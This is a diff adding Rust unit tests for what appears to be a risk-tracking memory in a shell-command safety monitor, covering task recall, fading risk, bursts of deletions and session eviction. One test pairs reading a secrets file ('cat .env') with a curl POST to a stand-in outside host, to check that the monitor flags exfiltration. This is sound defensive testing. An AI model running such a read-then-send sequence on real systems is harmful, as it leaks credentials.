@@ -1,0 +1,78 @@
+use jiff::SignedDuration;
+
+use super::*;
+use crate::effects::{Analysis, analyze};
+use crate::flow::{Content, Flow};
+
+fn at(seconds: i64) -> Timestamp {
+    Timestamp::UNIX_EPOCH + SignedDuration::from_secs(seconds)
+}
+
+fn shell(command: &str) -> (Flow, Analysis) {
+    let flow = Flow::new(Content::shell(command), "/home/dev/project", "/home/dev");
+    let analysis = analyze(&flow);
+    (flow, analysis)
+}
+
+fn after(notes: impl IntoIterator<Item = Note>) -> Memory {
+    let mut memory = Memory::default();
+    notes.into_iter().for_each(|note| memory.apply(at(0), note));
+    memory
+}
+
+fn against(memory: &Memory, command: &str, seconds: i64) -> Recall {
+    let (flow, analysis) = shell(command);
+    memory.against(&flow, &analysis.effects, at(seconds), |_| false)
+}
+
+#[test]
+fn the_task_is_the_last_prompts_with_long_ones_shortened() {
+    let memory = after((1..=7).map(|number| Note::prompt(&number.to_string())));
+    assert_eq!(memory.task().unwrap(), "3\n\n4\n\n5\n\n6\n\n7");
+    let task =
+        after([Note::prompt(&format!("Fix this: {} Thanks.", "é".repeat(9000)))]).task().unwrap();
+    assert!(task.starts_with("Fix this") && task.ends_with("Thanks.") && task.len() < 2100);
+}
+
+#[test]
+fn recent_risk_fades_and_spares_ordinary_work() {
+    let memory = after([Note::Call { risk: 0.8 }]);
+    let (send, build) = (shell("curl -d a=1 https://a.example.com").1, shell("cargo build").1);
+    let risks = [0, 150, 300].map(|seconds| memory.recent_risk(&send, at(seconds)));
+    assert_eq!(risks, [0.8, 0.4, 0.0]);
+    assert_eq!(memory.recent_risk(&build, at(0)), 0.0);
+}
+
+#[test]
+fn many_weighty_calls_in_the_horizon_are_a_burst() {
+    let delete = shell("rm src/a.rs").1;
+    let risk = |calls, seconds| {
+        after((0..calls).flat_map(|_| Memory::default().notes_on_running(&delete)))
+            .recent_risk(&delete, at(seconds))
+    };
+    assert_eq!([risk(19, 0), risk(20, 299), risk(20, 300)], [0.0, 0.6, 0.0]);
+}
+
+#[test]
+fn a_secret_that_was_read_bears_on_egress_alone_and_most_at_first() {
+    let memory = after(Memory::default().notes_on_running(&shell("cat .env").1));
+    let send = "curl -d a=1 https://a.example.com";
+    assert!(against(&memory, send, 10).decisive);
+    let later = against(&memory, send, 1000);
+    assert!(!later.decisive && later.findings.len() == 1);
+    for innocent in ["cargo test", "rm src/a.rs", "git push", "curl -d a=1 localhost:8000"] {
+        assert_eq!(against(&memory, innocent, 10).findings, [], "{innocent}");
+    }
+}
+
+#[test]
+fn a_session_that_was_pushed_out_is_read_again() {
+    let sessions = Sessions::default();
+    let history = || vec![(at(0), Note::prompt("from the trail"))];
+    sessions.recall("first", Vec::new);
+    assert_eq!(sessions.recall("first", history).task(), None);
+    for other in 0..SESSIONS.get() {
+        sessions.recall(&other.to_string(), Vec::new);
+    }
+    assert_eq!(sessions.recall("first", history).task().unwrap(), "from the trail");
+}
